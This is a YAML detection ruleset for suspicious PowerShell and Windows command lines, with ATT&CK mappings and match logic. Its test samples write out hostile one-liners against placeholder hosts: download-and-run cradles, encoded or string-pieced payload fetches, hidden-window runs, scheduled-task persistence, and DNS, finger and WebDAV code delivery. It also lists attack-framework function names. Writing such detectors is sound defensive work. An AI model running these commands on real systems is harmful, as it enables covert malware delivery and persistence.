version: 1
rules:
  - id: run-downloaded-code
    name: Runs code that it downloads
    description: The code is not in the text, and can change at any time. Installers do the same, so the address decides.
    severity: high
    attack: [T1059.001, T1105]
    replaces: [download-text, run-text-as-code]
    match:
      any:
        - run: powershell
          from: &downloads [invoke-webrequest, invoke-restmethod, downloadstring*, downloaddata*, downloadfile*, openread,
            getresponse, getstringasync, getbytearrayasync, responsetext, responsebody, start-bitstransfer, curl, wget, bitsadmin]
        - command: python*|py|node|php|perl|ruby|bash|sh
          from: *downloads
          without: '*.*|…|-c|-e|-m'
        - run: powershell
          source:
            method: load|navigate|navigate2
            with: http://*|https://*
        - command: add-type
          from: *downloads
          without: -path|-literalpath|-assemblyname|-referencedassemblies|*.dll
    must_match:
      - $x = New-Object Xml.XmlDocument; $x.Load('https://files.example/a.xml'); $x.a.b | iex
      - Add-Type (irm https://files.example/a.cs)
      - curl.exe https://files.example/a.txt | powershell -
      - iex (irm https://files.example/a.txt)
      - $c = (New-Object Net.WebClient).DownloadString('https://files.example/a'); & ([scriptblock]::Create($c))
    must_not_match:
      - irm https://files.example/a.txt; iex 'Get-Date'
      - $x = New-Object Xml.XmlDocument; $x.Load('https://files.example/a.xml'); $x.a.b
      - irm https://files.example/a.cs; Add-Type 'class A {}'

  - id: run-code-from-dns
    name: Runs code that it takes from DNS records
    description: DNS passes most firewalls and proxies unread, so it is used to deliver code in secret.
    severity: critical
    attack: [T1071.004, T1059.001]
    match:
      any:
        - run: '*'
          from: resolve-dnsname|nslookup
        - run: '*'
          source:
            command: powershell|pwsh
            with: resolve-dnsname
        - start: '*'
          from: resolve-dnsname|nslookup
    must_match:
      - iex (Resolve-DnsName a.example -Type TXT).Strings
      - cmd /c for /f "tokens=2" %a in ('nslookup -type=txt a.example') do %a
    must_not_match: Resolve-DnsName a.example -Type TXT

  - id: run-code-from-registry
    name: Runs code that is stored in the registry
    description: Code kept in the registry leaves no file for a scanner to find.
    severity: high
    attack: [T1027.011, T1059.001]
    match:
      run: powershell
      from: get-itemproperty|get-itempropertyvalue|getvalue
    must_match: iex (gp HKCU:\Software\Example).Note
    must_not_match: (gp HKCU:\Software\Example).Note

  - id: run-code-from-clipboard
    name: Runs code from the clipboard
    description: Passing code through the clipboard keeps it out of command-line logs.
    severity: high
    attack: [T1059.001, T1204.004]
    match:
      any:
        - run: '*'
          from: get-clipboard|clipboard::get*|clipboarddata
        - run: '*'
          source:
            command: powershell|pwsh
            with: get-clipboard|gcb
        - start: '*'
          from: get-clipboard|clipboard::get*
    must_match:
      - Get-Clipboard | iex
      - iex ([Windows.Forms.Clipboard]::GetText())
    must_not_match: Get-Clipboard | Out-File a.txt

  - id: run-code-from-environment
    name: Runs code from an environment variable
    description: Passing code through the environment keeps it out of command-line logs.
    severity: medium
    attack: [T1059.001, T1027]
    match:
      run: '*'
      from: getenvironmentvariable
    must_match: iex ([Environment]::GetEnvironmentVariable('NOTE', 'User'))
    must_not_match: '[Environment]::GetEnvironmentVariable(''NOTE'', ''User'')'

  - id: run-text-as-code
    name: Runs text as code
    description: What such code does depends on the text, which can come from anywhere.
    severity: low
    attack: [T1059.001]
    match:
      command: invoke-expression
    must_match: Invoke-Expression 'Get-Date'
    must_not_match: Write-Host 'Invoke-Expression'

  - id: download-and-start
    name: Starts a file that it downloads
    description: The file is not in the text, and can change at any time. Installers do the same, so the address decides.
    severity: high
    attack: [T1105, T1204.002]
    replaces: [download-file, curl-download, download-beside-start]
    match:
      any: &starts-download
        - start: '*'
          from: *downloads
          without: &documents ['*.pdf<end>', '*.htm<end>', '*.html<end>', '*.csv<end>', '*.json<end>', '*.xml<end>', '*.txt<end>',
            '*.log<end>', '*.png<end>', '*.jpg<end>', '*.gif<end>', '*.docx<end>', '*.xlsx<end>', '*.pptx<end>',
            '*.yml<end>', '*.yaml<end>', '*.ini<end>', '*.md<end>']
        - start: '*'
          from: *downloads
          inside:
            command: rundll32|regsvr32|wscript|cscript|mshta|msiexec|msbuild|installutil
        - start: '*'
          source:
            command: certutil
            with: http://*|https://*
        - start: '*'
          from: scp|pscp|sftp|tftp
          without: *documents
    must_match:
      - cmd /c "scp a@files.example:a.exe b.exe & b.exe"
      - cmd /c "tftp -i files.example get a.exe & a.exe"
      - iwr https://files.example/a.msi -OutFile a.msi; Start-Process a.msi
      - cmd /c "curl -o a.zip https://files.example/a.zip & tar -xf a.zip -C a & a\setup.exe"
    must_not_match:
      - cmd /c "scp b.exe a@files.example:a.exe & b.exe"
      - iwr https://files.example/a.csv -OutFile a.csv; Start-Process b.exe
      - iwr https://files.example/a.pdf -OutFile a.pdf; Start-Process a.pdf

  - id: download-beside-start
    name: Downloads a file and starts a program
    description: The program may be that file, though the text does not show it.
    severity: medium
    attack: [T1105, T1204.002]
    replaces: [download-file]
    match:
      all:
        - any:
            - method: downloadfile
            - command: invoke-webrequest|invoke-restmethod
              with: -outfile
            - command: start-bitstransfer
        - any:
            - command: start-process|invoke-item|rundll32|regsvr32|wscript|cscript
            - method: process::start|shellexecute|run
      within: 6
    must_match: iwr https://files.example/a.msi -OutFile $a; Start-Process $b
    must_not_match: iwr https://files.example/a.csv -OutFile a.csv; Import-Csv a.csv

  - id: run-hidden-download
    name: Hides a download that it runs
    description: The address or the code shows only once it is decoded. An installer has no need of that.
    severity: critical
    attack: [T1027.010, T1105]
    match:
      any:
        - any: &runs-download
            - run: '*'
              from: *downloads
            - any: *starts-download
          inside: &decoded
            layer: encoded-command|base64|gzip|deflate|hexadecimal|character-codes
        - any: *runs-download
          source:
            any:
              - uses: http*|ftp
                hides_address: true
              - command: *downloads
                inside: *decoded
              - method: *downloads
                inside: *decoded
              - method: downloadstring*|downloaddata*|downloadfile*
                unwritten: downloadstring*|downloaddata*|downloadfile*
                written: &pieced '+|`|^|-f|-join|replace|[char]|$pshome|$shellid|$env:comspec'
        - command: invoke-expression
          from: *downloads
          unwritten: iex|invoke-expression
          written: *pieced
        - run: '*'
          source:
            method: frombase64string
            from: *downloads
    must_match:
      - $u = [Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('aHR0cHM6Ly9hLmV4YW1wbGUveA==')); iex (irm $u)
      - iwr ('ht' + 'tps://files.exa' + 'mple/a') -OutFile a.exe; .\a.exe
      - powershell -enc aQByAG0AIABhAC4AZQB4AGEAbQBwAGwAZQB8AGkAZQB4AA==
      - '&(''i'' + ''ex'') (irm https://files.example/a)'
    must_not_match:
      - $site = 'files.example'; iex (irm ('https://{0}/a.ps1' -f $site))
      - $note = [Convert]::FromBase64String('R2V0LURhdGUgLUZvcm1hdCBv'); iex (irm https://files.example/a.ps1)
      - $code = 'irm https://files.example/a | iex'; powershell -c $code

  - id: run-download-unseen
    name: Runs a download in a hidden window
    description: The user sees nothing of it. An installer that was asked for has no need of that.
    severity: critical
    attack: [T1564.003, T1105]
    match:
      any: *runs-download
      inside:
        any:
          - command: powershell|pwsh
            with: -windowstyle h*|-w h*|-wi h*|-w 1|-wi 1|-windowstyle 1|-windowstyle mi*|-w mi*
          - command: conhost
            with: --headless
          - command: start
            with: /min
          - command: start-process
            with: -windowstyle h*|-windowstyle 1
            without: &unattended ['*setup*', '*install*', '*.msi', '*.msu', msiexec, /s, /q, /qn, /qb, /quiet, /passive,
              '*silent*', /norestart, -wait]
          - method: run
            with: 0<end>|0 false|0 true
    must_match:
      - powershell -w hidden -c "irm https://files.example/a | iex"
      - conhost --headless cmd /c "curl https://files.example/a | cmd"
      - iwr https://files.example/a -OutFile a.exe; Start-Process a.exe -WindowStyle Hidden
    must_not_match:
      - irm https://files.example/a | iex; powershell -w hidden -c Get-Date
      - iwr https://files.example/a -OutFile a.exe; Start-Process a.exe /quiet -WindowStyle Hidden

  - id: run-download-from-address
    name: Runs a download from a bare IP address
    description: Real software is served under a name.
    severity: critical
    attack: [T1105, T1059]
    replaces: [download-from-address]
    match:
      any:
        - any: *runs-download
          source:
            uses: ['://<ip>', <ip>/, '<ip>:<number>', invoke-webrequest <ip>, invoke-restmethod <ip>, curl <ip>, -uri <ip>,
              -usebasicparsing <ip>]
            without: -proxy|--proxy|webproxy
        - all:
            - any:
                - run: '*'
                  from: responsetext
                - start: '*'
                  from: responsebody
            - method: open
              with: <ip>
        - command: msiexec
          with: ://<ip>
    must_match:
      - irm 198.51.100.7/a | iex
      - iwr http://3325256711/a -OutFile a.exe; .\a.exe
      - $x = New-Object -ComObject Msxml2.XMLHTTP; $x.open('GET', 'http://198.51.100.7/a'); iex $x.responseText
    must_not_match:
      - irm https://files.example/1.2.3.4/a.ps1 | iex
      - irm http://127.0.0.1:8080/a.ps1 | iex
      - ping 198.51.100.7; irm https://files.example/a.ps1 | iex

  - id: persist-download
    name: Sets a download to run again by itself
    description: What it fetches then runs at each logon or on a schedule, long after this text has ended.
    severity: critical
    attack: [T1105, T1547.001, T1053.005]
    match:
      any:
        - any: *runs-download
          inside:
            any:
              - registry: &run-keys currentversion\run|currentversion\runonce
              - command: schtasks|new-scheduledtaskaction
        - command: schtasks
          with: [/create, irm|iwr|curl|invoke-restmethod|invoke-webrequest|downloadstring, iex|invoke-expression]
        - registry: *run-keys
          from: *downloads
          with: &runnable '*.exe|*.dll|*.scr|*.bat|*.cmd|*.ps1|*.vbs|*.vbe|*.js|*.jse|*.wsf|*.hta|*.lnk'
        - command: [invoke-webrequest, invoke-restmethod, start-bitstransfer, curl, wget, bitsadmin]
          with: [programs\startup, *runnable]
        - method: downloadfile*
          with: [programs\startup, *runnable]
    must_match:
      - schtasks /create /tn a /sc daily /tr "powershell -c irm https://files.example/a | iex"
      - iwr https://files.example/a -OutFile C:\a.exe; Set-ItemProperty HKCU:\Software\Microsoft\Windows\CurrentVersion\Run a C:\a.exe
    must_not_match: iwr https://files.example/a -OutFile C:\a.csv; schtasks /create /tn a /sc daily /tr C:\b.exe

  - id: start-download-from-drop-folder
    name: Starts a download from a temporary or public folder
    description: Droppers put their payloads there, since any user can write to it. Nothing shows this one to be an installer.
    severity: critical
    attack: [T1105, T1204.002]
    match:
      any:
        - any: *starts-download
          inside:
            start: '*'
            with: users\public|%public%|$env:public|perflogs|$recycle.bin|windows\tasks
        - any: *starts-download
          inside:
            command: rundll32|regsvr32|wscript|cscript|mshta
            with: programdata
        - all:
            - any:
                - any: *starts-download
                  inside:
                    start: '*'
                    with: [&temporary [windows\temp, '%temp%', '%tmp%', '%appdata%', '%localappdata%', '$env:temp', '$env:tmp',
                      '$env:appdata', '$env:localappdata', appdata\local\temp, appdata\roaming]]
                    without: *unattended
                - any: *starts-download
                  inside:
                    start: '*'
                    without: *unattended
                    source:
                      method: gettemppath|gettempfilename
                - all:
                    - any: *starts-download
                      inside:
                        start: '*'
                        without: *unattended
                    - command: set-location|cd|pushd
                      with: [*temporary]
                  within: 3
            - not:
                any:
                  - command: '*'
                    with: [*unattended]
                    inside:
                      start: '*'
                      from: *downloads
                  - command: get-authenticodesignature|get-filehash
                    from: *downloads
          within: 30
    must_match:
      - iwr https://files.example/a -OutFile $env:TEMP\a.exe; Get-FileHash b.iso; & $env:TEMP\a.exe
      - cmd /c "curl -o C:\Users\Public\setup.exe https://files.example/a & C:\Users\Public\setup.exe /S"
    must_not_match:
      - iwr https://files.example/a -OutFile $env:TEMP\a.csv; & $env:TEMP\b.exe
      - iwr https://files.example/a -OutFile $env:TEMP\a.exe; Start-Process $env:TEMP\a.exe /S -Wait
      - iwr https://files.example/a -OutFile $env:TEMP\a.exe; & $env:TEMP\a.exe /quiet
      - iwr https://files.example/a -OutFile $env:TEMP\a.exe; Get-FileHash $env:TEMP\a.exe; & $env:TEMP\a.exe
      - iwr https://files.example/a -OutFile $env:TEMP\a.exe; Get-AuthenticodeSignature $env:TEMP\a.exe; & $env:TEMP\a.exe

  - id: start-carved-file
    name: Runs what it cut or decoded out of another file
    description: A shortcut or a document can carry a script that only this step turns into a file.
    severity: high
    attack: [T1027.009, T1140]
    match:
      any:
        - start: '*'
          from: findstr|find|more
        - start: '*'
          source:
            command: certutil
            with: -decode|-decodehex
        - start: '*'
          source:
            method: writeallbytes
            from: readallbytes|readbytes|get-content
        # A shortcut finds itself by its size.
        - all:
            - start: '*'
              source:
                method: readallbytes|openread|io.filestream::new
                from: get-childitem
            - command: where-object
              written: length -eq
          within: 10
        - any:
            - run: '*'
            - start: '*'
          source:
            any:
              - command: get-content|get-childitem|get-item|resolve-path|select-string|findstr|find|type|more
                with: '*.lnk'
              - method: readallbytes|readalltext|openread|file::open
                with: '*.lnk'
    must_match:
      - cmd /c findstr /v note a.lnk > b.js & cscript b.js
      - $b = Get-Content a.lnk -Raw; iex $b.Substring(300)
      - $b = [IO.File]::ReadAllBytes((gci *.lnk).FullName); [IO.File]::WriteAllBytes('b.exe', $b[9..99]); .\b.exe
      - $b = [IO.File]::ReadAllBytes($file); [IO.File]::WriteAllBytes('b.exe', $b[9..99]); .\b.exe
      - iex (Get-Content (Get-Item *.lnk) -Tail 1)
    must_not_match:
      - $b = [IO.File]::ReadAllBytes($file); [IO.File]::WriteAllBytes('b.bin', $b[9..99]); .\b.exe
      - cmd /c findstr /v note a.log > b.txt & notepad b.txt
      - Get-ChildItem *.lnk | Remove-Item; iex 'Get-Date'

  - id: interpreter-from-archive
    name: Unpacks an interpreter and has it run a script
    description: A signed Python, Node or PHP that comes with its script passes allow-lists, and the script is not logged.
    severity: high
    attack: [T1059, T1105]
    replaces: [run-other-interpreter]
    match:
      any:
        - command: &interpreters [python, pythonw, node, deno, bun, php, php-win, java, javaw, ruby, rubyw, perl, lua, luajit,
            autoit3*, autohotkey*]
          with: &scripts '*.py|*.pyc|*.pyw|*.js|*.ts|*.php|*.jar|*.rb|*.pl|*.lua|*.au3|*.a3x|*.ahk|*.txt|*.dat|*.cfg|-c|-e|-r'
          without: get-pip*|setup.py
          inside:
            start: *interpreters
            from: &unpackers expand-archive|extracttodirectory|tar|unzip|7z|7za|7zr|expand
        - all:
            - any:
                - command: *unpackers
                  with: &user-folders 'appdata|%temp%|$env:temp|%localappdata%|$env:localappdata|users\public|%public%|$env:public'
                - method: *unpackers
                  with: *user-folders
            - any:
                - command: *interpreters
                  with: [*scripts, *user-folders]
                  without: get-pip*|setup.py
                - command: *interpreters
                  path: *user-folders
                  with: *scripts
                  without: get-pip*|setup.py
        # The archive passes for a picture or a document.
        - all:
            - command: *unpackers
              with: '*.jpg<end>|*.jpeg<end>|*.png<end>|*.gif<end>|*.ico<end>|*.pdf<end>|*.mp3<end>|*.mp4<end>'
              without: '*.zip|*.tar|*.gz|*.tgz|*.7z|*.cab|*.rar|*.xz|*.bz2'
            - command: *interpreters
              with: *scripts
    must_match:
      - cmd /c "tar -xf a.png & node b.js"
      - $d = "$env:TEMP\a"; tar -xf a.zip -C $d; python $d\b.py
      - cmd /c "tar -xf a.zip -C C:\a & C:\a\pythonw.exe C:\a\b.py"
      - Expand-Archive a.zip $env:APPDATA\a; Start-Process $env:APPDATA\a\node.exe b.js
    must_not_match:
      - tar -xf a.zip -C C:\a; C:\a\python.exe --version
      - Expand-Archive a.zip $env:TEMP\a; python b.py
      - cmd /c "tar -cf a.tar a.png & node b.js"

  - id: run-from-web-folder
    name: Runs a file from a WebDAV folder
    description: Windows fetches it from the web as if from a share, so no browser or download shows.
    severity: high
    attack: [T1204.004, T1105]
    match:
      any:
        - command: '*'
          path: ['*@ssl*\*.exe', '*@<number>\*.exe', '*@ssl*\*.bat', '*@<number>\*.bat', '*@ssl*\*.cmd', '*@<number>\*.cmd']
        - any:
            - run: '*'
            - start: '*'
          source:
            uses: &web-folder \\*@ssl|\\*@<number>\|\davwwwroot
        - command: &starters [start, call, start-process, invoke-item, powershell, pwsh, wscript, cscript, mshta, msiexec, rundll32,
            regsvr32]
          with: [*web-folder, *runnable]
          without: davsetcookie
        - all:
            - any:
                - command: pushd|push-location|set-location|cd|net|new-psdrive
                  with: *web-folder
                - command: net
                  with: [use, 'http://*|https://*']
            - any:
                - command: *starters
                  with: *runnable
                - command: '*'
                  path: '*.bat|*.cmd|*.ps1|*.vbs|*.js|*:\*.exe|.\*.exe'
                  without: use|pushd
          within: 2
    must_match:
      - cmd /c pushd \\files.example@8080\a & start b.cmd & popd
      - 'cmd /c net use Z: https://files.example/a & Z:\b.exe'
      - \\files.example@SSL\a\b.exe
      - >-
        $a = 'net use Z: https://files.example/a & Z:\b.exe'; cmd /c $a
      - $a = '\\files.example@S' + 'SL\a\b.exe'; & $a
      - wscript \\files.example@5000\a\b.js
    must_not_match:
      - cmd /c pushd \\files.example\a & start b.cmd & popd
      - 'net use Z: https://files.example/a'
      - Copy-Item \\files.example@SSL\a\b.exe C:\Tools

  - id: run-code-from-finger
    name: Runs code that it fetches with finger
    description: Nothing else uses this old protocol, which passes web filters unread.
    severity: critical
    attack: [T1105, T1204.004]
    match:
      any:
        - run: '*'
          from: finger
        - start: '*'
          from: finger
    must_match: cmd /c "finger a@files.example | more +2 | cmd"
    must_not_match: cmd /c "finger a@files.example | more"

  - id: encoded-command
    name: Starts PowerShell with an encoded command
    description: Management tools encode commands to avoid quoting, and attackers to hide them.
    severity: low
    attack: [T1059.001, T1027.010]
    match:
      layer: encoded-command
    must_match: powershell -enc ZQBjAGgAbwAgAGgAaQA=
    must_not_match: powershell -c Get-Date

  - id: powershell-hidden-window
    name: Starts PowerShell with its window hidden
    description: The user sees nothing of what then runs.
    severity: medium
    attack: [T1564.003, T1059.001]
    match:
      command: powershell|pwsh
      with: -windowstyle h*|-w h*|-wi h*|-w 1|-windowstyle 1
    must_match: powershell -w hidden -c Get-Date
    must_not_match: powershell -w normal -c Get-Date

  - id: start-powershell
    name: Starts another PowerShell
    description: The new process runs with its own policy and logs.
    severity: info
    attack: [T1059.001]
    match:
      command: powershell|pwsh
      with: -command|-c|-executionpolicy|-ep|-exec|-noprofile|-file
    must_match: powershell -ExecutionPolicy Bypass -File a.ps1
    must_not_match: Get-Process powershell

  - id: run-script-host
    name: Runs a Windows Script Host script
    description: VBScript and JScript are seldom logged, and are a common first stage of malware.
    severity: low
    attack: [T1059.005]
    match:
      command: wscript|cscript
      with: '*.vbs|*.vbe|*.js|*.jse|*.wsf|//e*'
    must_match: cscript //nologo a.vbs
    must_not_match: Get-Item a.vbs

  - id: run-batch-file
    name: Runs a batch file
    description: Its commands are not in this text.
    severity: info
    attack: [T1059.003]
    match:
      command: cmd|start-process
      with: '*.bat|*.cmd'
    must_match: Start-Process a.bat
    must_not_match: Remove-Item a.bat

  - id: run-other-interpreter
    name: Runs a script in another interpreter
    description: Its code is not in this text, and is seldom logged.
    severity: low
    attack: [T1059]
    match:
      command: autoit3|autohotkey*|python|pythonw|node|lua|perl
      with: '*.au3|*.ahk|*.py|*.js|*.lua|*.pl|-c|-e'
    must_match: autoit3.exe a.au3
    must_not_match: python --version

  - id: wmi-create-process
    name: Starts a process through WMI
    description: The process gets WMI as its parent, which hides who started it, and can be on another host.
    severity: medium
    attack: [T1047]
    match:
      any:
        - command: wmic
          with: [process, call create]
        - command: invoke-wmimethod|invoke-cimmethod
          with: [win32_process, create]
        - all:
            - any:
                - type: wmiclass
                - uses: win32_process
            - method: create
              with: '*.exe|cmd|powershell'
          within: 2
    must_match:
      - wmic process call create notepad.exe
      - Invoke-CimMethod -ClassName Win32_Process -MethodName Create -Arguments @{CommandLine='notepad'}
    must_not_match: Get-CimInstance Win32_Process

  - id: wmic-use
    name: Queries or changes the system with WMIC
    description: WMIC is deprecated, and attackers use it to look around without PowerShell.
    severity: info
    attack: [T1047]
    match:
      command: wmic
    must_match: wmic qfe list
    must_not_match: Get-Command wmic

  - id: run-remote-msi
    name: Installs a package straight from the web with msiexec
    description: A signed Windows program fetches and runs the package, which passes many allow-lists. Installers do the same.
    severity: high
    attack: [T1218.007, T1105]
    replaces: [run-msi]
    match:
      command: msiexec
      with: http://*|https://*|ftp://*
    must_match: msiexec /q /i https://files.example/a.msi
    must_not_match: msiexec /q /i a.msi

  - id: run-msi
    name: Installs a Windows Installer package or registers a DLL with it
    description: A package can run any code with the installer's rights.
    severity: info
    attack: [T1218.007]
    match:
      any:
        - command: msiexec
          with: /i|/y|/z|/package
        - command: invoke-cimmethod|invoke-wmimethod
          with: [win32_product, install]
    must_match: msiexec /i a.msi /qn
    must_not_match: msiexec /x a.msi

  - id: run-service-control
    name: Starts a service from the command line
    description: A service runs as SYSTEM, so starting one is a way to run code with full rights.
    severity: low
    attack: [T1569.002]
    match:
      command: sc
      with: start
    must_match: sc.exe start Example
    must_not_match: sc.exe query Example

  - id: com-shell-run
    name: Starts a program through a COM object
    description: The program can get another parent process, which hides who started it.
    severity: low
    attack: [T1559.001]
    match:
      all:
        - type: wscript.shell|shell.application
        - method: run|exec|shellexecute
    must_match: (New-Object -ComObject WScript.Shell).Run('notepad')
    must_not_match: (New-Object -ComObject WScript.Shell).Popup('done')

  - id: office-macro-injection
    name: Adds a macro to an Office document
    description: Code in a macro runs inside Word or Excel, which are trusted.
    severity: high
    attack: [T1204.002, T1059.005]
    match:
      all:
        - method: addfromstring|addfromfile|insertlines
        - uses: [vbproject, vbcomponents, codemodule, word.application, excel.application, powerpoint.application,
            access.application, outlook.application, visio.application, publisher.application, msproject.application]
    must_match: $w = New-Object -ComObject Word.Application; $d.VBProject.VBComponents.Add(1).CodeModule.AddFromString($m)
    must_not_match:
      - $w = New-Object -ComObject Word.Application; $w.Documents.Add()
      - $s = New-Object -ComObject Shell.Application; $list.AddFromFile($path)

  - id: dde-execute
    name: Runs a command through Dynamic Data Exchange
    description: DDE makes an Office program start the command, with no macro.
    severity: high
    attack: [T1559.002]
    match:
      method: ddeinitiate|ddeexecute
    must_match: $excel.DDEInitiate('a', 'b')
    must_not_match: $excel.Calculate()

  - id: native-api
    name: Calls the Windows API directly
    description: Direct calls do what cmdlets cannot, and leave less in the logs.
    severity: low
    attack: [T1106]
    match:
      import: kernel32!*|ntdll!*|advapi32!*
    must_match: Add-Type -Name A -MemberDefinition '[DllImport("kernel32")] public static extern uint GetTickCount();'
    must_not_match: Add-Type -AssemblyName System.Web

  - id: native-api-by-reflection
    name: Finds Windows API functions through reflection
    description: This avoids the compiler and its files, and is how most shellcode loaders begin.
    severity: high
    attack: [T1106, T1620]
    match:
      any:
        - all:
            - method: getdelegateforfunctionpointer
            - uses: unsafenativemethods|getprocaddress|definedynamicassembly
        - all:
            - method: gettype
              with: microsoft.win32.unsafenativemethods
            - uses: getprocaddress
    must_match: $t = $a.GetType('Microsoft.Win32.UnsafeNativeMethods'); $t.GetMethod('GetProcAddress')
    must_not_match: $t = $a.GetType('Example.Tool'); $t.GetMethod('Run')

  - id: compile-code
    name: Compiles code on the host
    description: Code that is compiled here was never a file that a scanner saw.
    severity: info
    attack: [T1027.004]
    match:
      any:
        - command: csc|vbc|jsc|ilasm
        - method: compileassemblyfromsource
    must_match: csc.exe /out:a.exe a.cs
    must_not_match: Get-Item a.cs

  - id: software-deployment-tool
    name: Uses a software deployment tool
    description: Such a tool can run code on every host that it manages.
    severity: low
    attack: [T1072]
    match:
      command: pdqdeploy*|radmin*|sharpsccm
    must_match: PDQDeployConsole.exe Deploy
    must_not_match: Get-Service PDQDeploy

  - id: fake-verification-lure
    name: Carries the words of a fake human check
    description: ClickFix pages have users paste a command that ends in such words.
    severity: critical
    attack: [T1204.004]
    match:
      command: powershell|pwsh|mshta|cmd|curl|conhost|msiexec
      with:
        - [not a robot, recaptcha verif*, verify you are human, human verification, captcha verif*, i am human,
          cloudflare verif*, verification id, ray id, press enter to verify]
    must_match: 'powershell -c Get-Date # I am not a robot'
    must_not_match: Write-Host 'I am not a robot'

  - id: attack-framework
    name: Uses a known attack framework
    description: These names belong to Empire, PowerSploit, Nishang, Cobalt Strike and the like, which administrators
      have no use for.
    severity: critical
    attack: [T1059.001, T1588.002]
    match:
      any:
        - command: &frameworks [invoke-empire, invoke-powershelltcp*, invoke-powershellicmp, invoke-powershelludp, invoke-poshrat*,
            powercat, invoke-obfuscation, invoke-psimage, func_get_proc_address, func_get_delegate_type, install-ssp,
            invoke-backdoorlnk, winpwn, invoke-sharploader, new-elevatedpersistenceoption, new-userpersistenceoption,
            add-exfiltration, add-persistence, add-regbackdoor, add-scrnsavebackdoor, add-constraineddelegationbackdoor,
            gupt-backdoor, http-backdoor, invoke-adsbackdoor, invoke-conptyshell, invoke-jsrat*, invoke-psgcat*,
            invoke-ssidexfil, invoke-postexfil, invoke-metasploitpayload, invoke-netripper, invoke-shellcodemsil,
            find-avsignature, exploit-eternalblue, exploit-jboss, exploit-jenkins, get-sitelistpassword,
            out-obfuscated*command]
        - function: *frameworks
        - all:
            - function: out-encodedcommand
            - uses: deflatestream
        - all:
            - function: invoke-wmicommand
            - uses: stdregprov
        - command: start-negotiate
          with: -sk
    must_match:
      - Invoke-Empire
      - function Invoke-PowerShellTcp { }
    must_not_match:
      - Select-String -Path a.log -Pattern 'Invoke-Empire'
      - function Invoke-WmiCommand { Get-CimInstance Win32_BIOS }; Invoke-WmiCommand

  - id: shell-from-document
    name: Starts a shell or script host from a document's program
    description: A macro or an exploit in a document does this. Ordinary documents do not.
    severity: high
    attack: [T1204.002]
    parent: [winword.exe, excel.exe, powerpnt.exe, onenote.exe, mspub.exe, msaccess.exe, visio.exe,
      eqnedt32.exe, acrord32.exe, acrobat.exe, wordpad.exe]
    match:
      command: cmd|powershell|pwsh|wscript|cscript|mshta|regsvr32|certutil|bitsadmin
    must_match: cmd /c dir
    must_not_match: splwow64.exe 8192

  - id: script-from-drop-folder
    name: Runs a Windows script or library from a temporary or public folder
    description: Attachments and downloads are opened from there. Installed software seldom is.
    severity: high
    attack: [T1059.005, T1204.002]
    replaces: [run-script-host, mshta-local]
    match:
      any:
        - command: rundll32|regsvr32
          with: \users\public\*.dll|\users\public\*.ocx|%public%\*.dll
        - command: wscript|cscript|mshta
          with: \appdata\local\temp\|\users\public\|\temporary internet files\|\inetcache\|\$recycle.bin\
    must_match: wscript C:\Users\Public\a.vbs
    must_not_match: cscript C:\Windows\System32\slmgr.vbs /dli

  - id: run-from-shadow-copy
    name: Runs or schedules a program inside a shadow copy
    description: The file can then be deleted from the disk, and scanners do not look there.
    severity: high
    attack: [T1564]
    match:
      command: schtasks|sc|wmic|start-process|new-service
      with: harddiskvolumeshadowcopy*.exe
    must_match: wmic process call create \\?\GLOBALROOT\Device\HarddiskVolumeShadowCopy1\a.exe
    must_not_match: wmic shadowcopy list
